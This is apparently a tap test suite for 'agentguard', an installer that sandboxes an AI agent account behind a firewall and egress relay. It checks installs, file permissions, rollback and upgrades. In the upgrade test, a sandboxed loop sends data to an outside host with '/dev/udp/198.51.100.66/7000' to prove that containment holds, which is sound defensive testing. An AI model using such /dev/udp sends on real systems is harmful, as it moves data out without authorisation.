import t from 'tap';
import { CLI, Host, PACKAGE } from '../testbed/host.js';

const withoutLog = ({ files, ...rest }) => ({
  files: Object.entries(files).filter(([path]) => !/\.(jsonl|pid|log|fifo)$/.test(path)),
  ...rest,
});

t.test('a dry run, a first install, and a second', async (t) => {
  const host = await Host.for(t);
  const clean = await host.snapshot();
  const plan = await host.json(`${CLI} install --dry-run --json --allow good.test`, { user: 'op' });
  t.match(
    await host.must(`${CLI} install --dry-run`),
    /make the operator account dev-user.*--- \/etc\/sudoers\.d\/50-agentguard/s,
  );
  t.same(await host.snapshot(), clean, 'a dry run changes nothing');

  const both = await Promise.all(
    [1, 2].map(() => host.json(`umask 077; ${CLI} install --json --allow good.test`, { user: 'op' })),
  );
  t.same(both.map(({ changed }) => changed).sort(), [false, true], 'of two at once, one does the work');
  t.same(
    both.map(({ verify }) => verify.status),
    ['pass', 'pass'],
  );
  for (const { path, content } of plan.files)
    t.equal(await host.must(`cat ${path}`), content, `${path} is as the plan showed`);
  t.match(await host.must('openssl x509 -in /etc/agentguard/trust-bundle.pem -noout -text'), /P-256.*CA:TRUE/s);
  t.equal(
    await host.must(
      'find /usr/local/lib/agentguard /etc/agentguard /var/lib/agentguard ! -user root -o ! -type l -perm /022 ! -name "[0-9]*" | sort',
    ),
    ['ca.key', ...['launches/inbox', 'launches/pause'].map((name) => `profiles/default/${name}`), 'secrets/default']
      .map((name) => `/var/lib/agentguard/${name}\n`)
      .join(''),
    "nothing but what a launch tells the daemon through and the relay's own key and secrets is writable by others",
  );
  t.equal(
    await host.must(
      'cd /var/lib/agentguard; stat -c "%U %a" secrets secrets/default; stat -c %U ca.key; find ca.key -perm /077',
    ),
    'root 700\negress-relay 700\negress-relay\n',
  );

  await host.must(`rm -r ${PACKAGE}/{dist,templates,rollback}`);
  const installed = withoutLog(await host.snapshot());
  t.match(await host.json('agentguard install --json'), { changed: false });
  t.same(withoutLog(await host.snapshot()), installed, 'a second install changes nothing');
  await host.must('echo // >>/usr/local/lib/agentguard/dist/relay.js');
  t.match(
    await host.run('agentguard install'),
    { code: 1, stderr: /relay\.js is not what was installed/ },
    'nor blesses its own damage',
  );
});

t.test('every problem is reported at once, with its fix', async (t) => {
  const host = await Host.for(t);
  await host.must(
    'useradd ai-sandbox; groupadd egress-relay; rm /usr/sbin/nft /usr/bin/setfacl; chmod 777 /usr/local/bin; mkdir /var/log/agentguard',
  );
  const { code, stderr } = await host.run(`${CLI} install --operator nobody-here`);
  t.equal(code, 1);
  for (const cause of [
    'account named ai-sandbox',
    'group named egress-relay',
    'package nftables',
    'package acl',
    'chmod go-w /usr/local/bin',
    'no account named nobody-here',
    '/var/log/agentguard exists',
  ])
    t.match(stderr, cause);
  t.not((await host.run('test -e /var/lib/agentguard')).code, 0);
});

t.test('ports that others hold are left to them', async (t) => {
  const host = await Host.for(t);
  await host.background(
    `node -e "for (const port of [284, 285, 9090]) http.createServer((q, s) => s.end('theirs')).listen(port)"`,
  );
  await host.until('curl -s localhost:9090');
  await host.install();
  t.match((await host.inSandbox('curl https://good.test')).stdout, 'hello');
  t.equal((await host.asOperator('curl localhost:9090')).stdout, 'theirs');
});

t.test('a failure undoes that attempt and no more', async (t) => {
  const host = await Host.for(t);
  const breakLastStep = `echo 'not sudoers' >>${PACKAGE}/templates/launch/sudoers`;
  await host.must(breakLastStep);
  const clean = await host.snapshot();
  t.match(await host.run(`${CLI} install`), { code: 1, stderr: /visudo failed.*has been undone/s });
  t.same(await host.snapshot(), clean, 'a first install leaves nothing');

  await host.must(`sed -i '$d' ${PACKAGE}/templates/launch/sudoers`);
  await host.install();
  await host.must(
    `${breakLastStep}; echo // >>${PACKAGE}/dist/relay.js; echo '# new' >>${PACKAGE}/templates/firewall/egress.nft`,
  );
  const working = withoutLog(await host.snapshot());
  t.equal((await host.run(`${CLI} install --allow other.test --operator stranger`)).code, 1);
  // The policy was put back, so the daemon reads it again.
  const times = 'stat -c %y /etc/agentguard/policy.yaml /var/lib/agentguard/profiles/default/policy.seen';
  await host.until(`(($(${times} | uniq | wc -l) == 1)) && ! pgrep -f 'cli[.]js (sync|ca refresh)$'`);
  t.same(withoutLog(await host.snapshot()).files, working.files, 'an upgrade leaves the earlier install');
  t.equal((await host.run('agentguard verify')).code, 0);
  t.match((await host.inSandbox('curl http://other.test')).stdout, 'blocked');
  t.not((await host.run('ls /var/log/agentguard', { user: 'stranger' })).code, 0);
});

t.test('an upgrade keeps policy and CA, and a running agent contained', async (t) => {
  const host = await Host.installed(t);
  const kept = () => host.must('cat /etc/agentguard/policy.yaml /var/lib/agentguard/ca.key');
  const before = await kept();
  const sender = host.inSandbox(
    'touch started; while [ ! -e stop ] && ((SECONDS < 90)); do echo leak >/dev/udp/198.51.100.66/7000; sleep 0.002; done 2>/dev/null; ls stop',
  );
  await host.until('test -e /var/lib/ai-sandbox/started');
  await host.must(
    `echo // >>${PACKAGE}/dist/relay.js; sed -i 's/counter reject$/counter counter reject/' ${PACKAGE}/templates/firewall/egress.nft`,
  );
  const { steps } = await host.json(`${CLI} install --json`);
  t.match(`${steps.flatMap(({ actions }) => actions)}`, /relay\.js.*load the table.*start relay@default/);
  await host.must('touch /var/lib/ai-sandbox/stop');
  t.equal((await sender).code, 0);
  t.equal(await host.world.forbiddenPackets(), 0);
  t.equal(await kept(), before);
});
